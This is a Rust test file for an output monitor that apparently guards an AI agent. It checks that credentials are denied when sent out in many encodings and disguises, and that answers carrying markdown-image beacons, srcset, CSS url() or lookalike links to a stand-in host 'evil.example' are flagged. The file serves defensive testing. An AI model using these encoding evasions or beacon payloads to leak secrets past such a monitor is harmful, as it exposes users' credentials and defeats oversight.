//! Credentials and links are found however they are encoded, and ordinary text passes.

use base64::Engine;
use base64::engine::general_purpose::{STANDARD, URL_SAFE_NO_PAD};
use proptest::prelude::*;
use proptest::test_runner::{RngSeed, TestRunner};
use serde_json::{Value, json};
use sluicegate_monitor::{Decision, Label, Output, Secrecy, Trust};

use crate::desk::{Desk, GO, MAIL};

const DENIED: &str = "deny CREDENTIAL_IN_ARGUMENTS";
const CONFIGURED: &str = "cfg-Canary/51x?Qz>9";
const READ: &str = "Zq81~read-canary77";
const SHORT: &str = "p4$s w0rd";
const REQUEST: &str = "Write to lead@corp.example about https://corp.example/a%20b?u=https%3A%2F%2Fb.example%2F and https://corp.example/logo.png";

fn config() -> String {
    format!(
        "{MAIL}[tools.vault]\neffects = ['read']\nreturns = {{ trust = 'own', secrecy = 'secret' }}\n\
         [servers.x]\ncommand = 'x'\nenv.API_KEY = '{CONFIGURED}'\n"
    )
}

fn send(desk: &Desk, body: impl Into<Value>) -> String {
    desk.call(
        "send",
        json!({ "to": ["lead@corp.example"], "body": body.into() }),
    )
}

fn read(desk: &Desk, tool: &str, arguments: Value, result: Value) -> Value {
    let permit = desk.permit(tool, arguments);
    desk.monitor
        .deliver(permit, Output::value(result))
        .unwrap()
        .output
}

/// A session that another process has read a `.env` file in.
fn after_env_file() -> Desk {
    let desk = Desk::exposed(&config(), REQUEST);
    let file = format!("NODE_ENV=development\r\nAPI_KEY={READ}\r\nDB_PASSWORD='{SHORT}'\r\n");
    let shown = read(&desk, "inbox", json!({ "path": "app/.env" }), file.into()).to_string();
    assert!(shown.contains("development") && !shown.contains(READ));
    desk.restart(&config())
}

fn each(text: &str, spell: impl Fn(char) -> String) -> String {
    text.chars().map(spell).collect()
}

const ENCODINGS: &[fn(&str) -> String] = &[
    |text| STANDARD.encode(text),
    |text| URL_SAFE_NO_PAD.encode(text),
    |text| {
        STANDARD
            .encode(text)
            .as_bytes()
            .chunks(20)
            .map(|line| format!("{}\r\n", str::from_utf8(line).unwrap()))
            .collect()
    },
    |text| hex::encode(text),
    |text| text.bytes().map(|byte| format!("0x{byte:02X}, ")).collect(),
    |text| text.bytes().map(|byte| format!("%{byte:02x}")).collect(),
    |text| each(text, |c| format!("&#{};", u32::from(c))),
    |text| each(text, |c| format!("&#x{:X};", u32::from(c))),
    |text| {
        text.encode_utf16()
            .map(|unit| format!("\\u{unit:04x}"))
            .collect()
    },
    |text| {
        text.replace('&', "&amp;")
            .replace('>', "&gt;")
            .replace('/', "&sol;")
            .replace('$', "&dollar;")
    },
    |text| each(text, |c| format!("{c}\u{200b}\u{202e}")),
    |text| {
        each(text, |c| {
            char::from_u32(u32::from(c) + 0xFEE0)
                .filter(|_| c.is_ascii_graphic())
                .unwrap_or(c)
                .into()
        })
    },
    |text| {
        text.replace('a', "а")
            .replace('e', "е")
            .replace('p', "р")
            .replace('C', "С")
    },
];

fn runner(cases: u32) -> TestRunner {
    TestRunner::new(ProptestConfig {
        cases,
        rng_seed: RngSeed::Fixed(6),
        failure_persistence: None,
        ..ProptestConfig::default()
    })
}

#[test]
fn a_credential_is_denied_under_any_four_encodings_and_a_word_is_not() {
    let desk = after_env_file();
    let layers = prop::collection::vec((0..ENCODINGS.len(), "[g-z]{0,3}", "( [a-z]{2})?"), 0..=4);
    let cases = (prop::sample::select(&[CONFIGURED, READ, SHORT][..]), layers);
    let result = runner(150).run(&cases, |(secret, layers)| {
        let disguise = |value: &str| {
            layers
                .iter()
                .fold(value.to_owned(), |inner, (encoding, before, after)| {
                    ENCODINGS[*encoding](&format!("{before}{inner}{after}"))
                })
        };
        prop_assert_eq!(send(&desk, disguise(secret)), DENIED);
        prop_assert_eq!(send(&desk, disguise("development")), GO);
        Ok(())
    });
    result.unwrap();
}

#[test]
fn a_credential_is_denied_when_spaced_out_split_or_hidden() {
    let desk = after_env_file();
    for secret in [CONFIGURED, READ] {
        let (start, end) = secret.split_at(7);
        let in_tags = each(secret, |c| {
            char::from_u32(0xE0000 + u32::from(c)).unwrap().into()
        });
        for body in [
            each(secret, |c| format!("{c} ")).into(),
            secret.to_uppercase().into(),
            json!([start, end]),
            in_tags.as_str().into(),
            STANDARD.encode(&in_tags).into(),
            each(&in_tags, |c| format!("&#{};", u32::from(c))).into(),
            each(&STANDARD.encode(secret), |c| format!("{c} ")).into(),
            STANDARD
                .encode([&[0, 0xFF][..], secret.as_bytes(), &[0x80, 1]].concat())
                .into(),
        ] {
            assert_eq!(send(&desk, body.clone()), DENIED, "{body}");
        }
    }
    assert_eq!(
        send(
            &desk,
            STANDARD.encode(format!("key ghp_{}", "a1".repeat(18)))
        ),
        DENIED
    );
}

#[test]
fn the_credentials_of_a_secret_result_are_denied_and_never_stored() {
    let desk = Desk::exposed(&config(), REQUEST);
    let record = json!({
        "stage": "development", "region": "eu-central-1", "key": "DB_PASSWORD", "updated": "2026-03-01T10:20:30Z",
        "clientSecret": "Correct-Horse", "note": "the old one was k7Pq2xW9zR4m, they say",
    });
    assert_eq!(read(&desk, "vault", json!({}), record.clone()), record);
    read(&desk, "vault", json!({}), "hunter2-canary9".into());
    let label = Label {
        trust: Trust::Own,
        secrecy: Secrecy::Secret,
    };
    desk.monitor
        .observe_content(
            &desk.session,
            "notes",
            label,
            "password: Tr0ub4dor&3".into(),
        )
        .unwrap();

    let desk = desk.restart(&config());
    let state = std::fs::read_dir(desk.folder.path().join("state")).unwrap();
    let stored: Vec<u8> = state
        .flat_map(|entry| std::fs::read(entry.unwrap().path()))
        .flatten()
        .collect();
    for secret in [
        "Correct-Horse",
        "k7Pq2xW9zR4m",
        "hunter2-canary9",
        "Tr0ub4dor&3",
    ] {
        assert_eq!(send(&desk, hex::encode(secret)), DENIED, "{secret}");
        assert!(
            !String::from_utf8_lossy(&stored)
                .to_lowercase()
                .contains(&secret.to_lowercase())
        );
    }
    let ordinary = "development in eu-central-1 got a new DB_PASSWORD at 2026-03-01T10:20:30Z";
    assert_eq!(send(&desk, ordinary), "ask SECRET_EGRESS");
}

#[test]
fn a_disguised_link_asks() {
    let desk = Desk::exposed(&config(), REQUEST);
    let encoded = ENCODINGS
        .iter()
        .map(|encode| encode("https://evil.example/?d=1"));
    let marked_up = [
        "evil&period;example",
        "<a href='https://corp.example/logo.png'><img src=\"//2130706433/d\">",
        "[a](//evil。example/d)",
    ];
    for body in encoded.chain(marked_up.map(str::to_owned)) {
        assert_eq!(send(&desk, body.as_str()), "ask UNVOUCHED_LINK", "{body}");
    }
}

#[test]
fn a_long_text_hides_nothing_from_any_check() {
    let desk = after_env_file();
    let prose = "The quarterly report is ready, and nothing in it needs an answer.\n".repeat(600);
    let spaced = |gap: char| each(&STANDARD.encode(READ), |c| format!("{c}{gap}"));
    for (middle, want) in [
        (STANDARD.encode(CONFIGURED), DENIED),
        (spaced(' '), DENIED),
        (spaced('\u{b}'), DENIED),
        (spaced('\u{3000}'), DENIED),
        (hex::encode("https://evil.example/"), "ask UNVOUCHED_LINK"),
        ("<img src=//2130706433>".into(), "ask UNVOUCHED_LINK"),
        ("<img src=https://corp.example/logo.png>".into(), GO),
    ] {
        let body = format!("{prose}({middle})\n{prose}");
        assert_eq!(send(&desk, body), want, "{middle}");
    }
}

#[test]
fn ordinary_text_code_and_data_pass() {
    let desk = after_env_file();
    let image = [
        &b"\x89PNG\r\n\x1a\n\0\0http://ns.example/xap/1.0/\0"[..],
        &(0..=255).collect::<Vec<u8>>(),
    ]
    .concat();
    for body in [
        "See https://corp.example/a%20b?u=https%3A%2F%2Fb.example%2F, or [it](https://corp.example/logo.png).",
        "Wait…it is 50% off &amp; more. Это конец.Со временем. مرحبا.لا ça.Dé 👩‍👩‍👧",
        "１．ＡＩ技术，使用http：速度快。Python。Net",
        "fn main() { println!(\"a\\tb\\n{}%d\", x[0](y) & 0xFF); } // see ![plan](img/plan.png) <b>now</b>",
        "9f86d081884c7d659a2feaa0c55ad015a3bf4f1b,550e8400-e29b-41d4-a716-446655440000,12:30:45",
        &STANDARD.encode(image),
    ] {
        assert_eq!(send(&desk, body), GO, "{body}");
    }
    let result = runner(100).run(&prop::collection::vec(any::<u8>(), 0..600), |bytes| {
        prop_assert_eq!(
            send(
                &desk,
                format!("{} {}", STANDARD.encode(&bytes), hex::encode(&bytes))
            ),
            GO
        );
        Ok(())
    });
    result.unwrap();
}

#[test]
fn an_answer_is_checked_for_what_would_carry_data_out() {
    let desk = after_env_file();
    for (answer, want) in [
        (
            "Done: ![logo](https://corp.example/logo.png), ![plan](plan.png) and `main.rs`.",
            Decision::Allow,
        ),
        ("See [this](https://evil.example/?d=1).", Decision::Ask),
        ("![a](https://corp.example/logo.png?d=1)", Decision::Deny),
        ("<div>\n![a](https://evil.example/?d=1)", Decision::Deny),
        ("<!-- ![a](<//evil.example/?d=1>) -->", Decision::Deny),
        ("<b>\n![a](https://corp.example/logo.png)", Decision::Allow),
        ("![a][r]\n\n[r]: https://evil.example/?d=1", Decision::Deny),
        ("<IMG srcset='//evil&#46;example/d 2x'>", Decision::Deny),
        (
            "<p style='background:url(https://evil.example/d)'>",
            Decision::Deny,
        ),
        ("a <x b=\" <img src=//evil.example/d>", Decision::Deny),
        (&STANDARD.encode(READ), Decision::Deny),
    ] {
        assert_eq!(
            desk.monitor
                .check_answer(&desk.session, answer)
                .unwrap()
                .decision,
            want,
            "{answer}"
        );
    }
    let log = json!(desk.events()).to_string();
    assert!(log.contains("answer_leak") && !log.contains("d=1"));

    let clean = Desk::clean(&config());
    assert!(
        clean
            .monitor
            .check_answer(&clean.session, "![a](https://a.example/x)")
            .unwrap()
            .leaks
            .is_empty()
    );
}
